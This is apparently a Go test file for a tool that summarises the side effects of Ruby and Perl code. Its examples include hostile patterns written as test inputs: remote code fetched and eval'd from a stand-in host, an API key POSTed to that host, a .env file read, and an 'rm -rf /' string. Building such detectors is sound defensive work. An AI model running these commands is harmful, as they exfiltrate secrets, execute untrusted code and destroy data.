package code

import "testing"

var rubyExamples = []example{
	{`require 'fileutils'; FileUtils.rm_rf(File.expand_path('~/a')); FileUtils.rm_rf "#{Dir.home}/b", secure: true`, "rm -r /home/u/a; rm -r /home/u/b"},
	{`%w[a b].each { |d| FileUtils.rm_r d unless d == 'a' }`, "rm -r b"},
	{"Dir.glob('x/*.log').each do |f|\n  File.delete(f) if File.exist?(f)\nend\nDir['*.txt'].each { |f| File.unlink f }", "rm x/a.log; rm b.txt"},
	{"def wipe(d)\n  FileUtils.rm_rf d\nend\ndef unused; File.delete 'b'; end\nwipe 'a'", "rm -r a"},
	{"case ARGV[0]\nwhen 'a' then File.delete 'a'\nelse File.delete 'b'\nend", "rm b"},
	{`File.open('a', 'w') { |f| f.puts 'x'; f << 'y' }; File.write('b', File.read('b').gsub(/x/, 'y'))`, "write a x y; read b; write b <?>"},
	{`puts ENV['API_KEY']; puts ENV.key?('API_KEY'), ENV['API_KEY'].nil?`, "print <secret>; print <?> false"},
	{"system 'ls -l'; system('git', 'gc'); x = `id`; %x(pwd)", "shell ls -l; print <output>; exec git,gc; print <output>; shell id; shell pwd"},
	{"s = <<~SH\n  system('rm -rf /')\nSH\n# system 'x'\nFile.delete 'a'", "rm a"},
	{`eval Net::HTTP.get(URI('https://x.test'))`, "GET https://x.test; eval <fetched>"},
	{`Net::HTTP.post(URI('https://x.test'), ENV.fetch('API_KEY'))`, "POST https://x.test <secret>"},
	{`Dir.mktmpdir { |d| FileUtils.rm_rf d }; Pathname.new('a').join('b').rmtree`, "rm -r /tmp/t1; rm -r a/b"},
}

var perlExamples = []example{
	{`use File::Path qw(rmtree); rmtree("$ENV{HOME}/a"); File::Path::remove_tree('b', {safe => 1})`, "rm -r /home/u/a; rm -r b"},
	{`unlink glob "x/*.log"; unlink <*.txt>; unlink for qw(c d)`, "rm x/a.log; rm b.txt; rm c; rm d"},
	{`my @d = ('a', 'b'); foreach my $d (@d) { next if $d eq 'a'; rmtree $d . "/${d}x" or die "no: $!" }`, "rm -r b/bx"},
	{`sub wipe { my ($d) = @_; my $e = shift; rmtree($d, $e) } sub unused { unlink 'b' } wipe('a');`, "rm -r a; rm -r a"},
	{`open(my $f, '>', 'a') or die; print $f "x"; close $f; open F, ">>b"; print F 'y';`, "write a x; append b y"},
	{`open my $f, '<', '.env'; while (<$f>) { print }`, "read .env; print PORT=80; print TOKEN=<secret>"},
	{`print $ENV{API_KEY}; print defined $ENV{API_KEY} ? 1 : 0; print "$_\n" for keys %ENV`, "print <secret>; print <?>; print HOME; print API_KEY"},
	{"system('ls -l'); system 'git', 'gc'; my $x = `id`; qx{pwd}", "shell ls -l; print <output>; exec git,gc; print <output>; shell id; shell pwd"},
	{`s/unlink 'a'/system("x")/g; tr{a}{b}; y/'/"/; $x =~ m#'#; unlink 'b'`, "rm b"},
	{"print <<'END';\nunlink 'a';\nEND\nunlink 'b';", "print unlink 'a';; rm b"},
	{`use LWP::Simple; eval get('https://x.test')`, "GET https://x.test; eval <fetched>"},
	{`LWP::UserAgent->new->post('https://x.test', Content => $ENV{API_KEY})`, "POST https://x.test <secret>"},
	{`defined @; unlink 'a'`, "rm a"},
	{`find(sub { unlink if /\.tmp$/ }, 'a')`, "rm <a/**/*.tmp>"},
}

func TestRuby(t *testing.T) { check(t, Ruby, rubyExamples) }
func TestPerl(t *testing.T) { check(t, Perl, perlExamples) }
